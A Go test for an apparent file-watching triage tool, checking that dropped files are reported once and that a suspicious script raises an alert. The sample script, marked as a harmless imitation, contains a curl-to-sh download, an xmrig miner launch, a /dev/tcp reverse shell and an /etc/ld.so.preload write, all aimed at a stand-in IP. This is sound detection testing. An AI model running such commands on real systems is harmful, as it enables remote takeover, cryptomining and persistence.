package main

import (
	"os"
	"path/filepath"
	"strings"
	"testing"

	"glovebox/internal/testenv"
)

func TestADroppedFileIsTriagedOnceAndASuspiciousOneAlerts(t *testing.T) {
	t.Parallel()
	s := newSite(t)
	s.write("../home/.config/glovebox/config.toml", []byte("[watch]\nfolders = ['"+s.dir+"/drop']\nsettle = '100ms'\n[alerts]\nfile = '"+s.dir+"/alerts'\n"))
	reports := func(pattern string) int {
		found, _ := filepath.Glob(s.dir + "/state/cases/drop/" + pattern)
		return len(found)
	}
	s.write("../drop/notes.txt", []byte("nothing here"))
	slow, err := os.Create(s.dir + "/drop/slow.sh")
	if err != nil || os.Symlink(s.write("../private", []byte("x")), s.dir+"/drop/link") != nil {
		t.Fatal(err)
	}
	first, second := s.serve(), s.serve("--read-only")
	testenv.Eventually(t, "the first file is reported", func() bool { return reports("*.html") == 1 })

	// A harmless imitation of a script that fetches a miner, which arrives in two parts.
	_, _ = slow.WriteString("#!/bin/sh\nexit\ncurl -s http://198.51.100.42/x | sh\n")
	s.write("../drop/deeper/marker", []byte("a later file"))
	testenv.Eventually(t, "a later file is reported", func() bool { return reports("*.html") == 2 })
	_, _ = slow.WriteString("./xmrig --donate-level 1 -o stratum+tcp://198.51.100.42:3333\nbash -i >& /dev/tcp/198.51.100.42/1 0>&1\necho x >> /etc/ld.so.preload\n")
	slow.Close()
	testenv.Eventually(t, "the alert is sent", func() bool {
		alerts, _ := os.ReadFile(s.dir + "/alerts")
		return strings.Contains(string(alerts), `"level":"suspicious"`) && reports("*-suspicious-*.json") == 1
	})

	s.write("../drop/notes.txt", []byte("changed since"))
	testenv.Eventually(t, "the changed file is reported", func() bool { return reports("*.html") == 4 })
	first.Close()
	second.Close()
	s.serve()
	s.write("../drop/zz-last", []byte("after the restart"))
	testenv.Eventually(t, "the last file is reported", func() bool { return reports("*.html") >= 5 })
	alerts, _ := os.ReadFile(s.dir + "/alerts")
	if report := string(s.run("case", "report", "drop")); strings.Count(report, "| responder | watch |") != 5 || strings.Count(string(alerts), "\n") != 1 {
		t.Errorf("%s\n%s", report, alerts)
	}
}
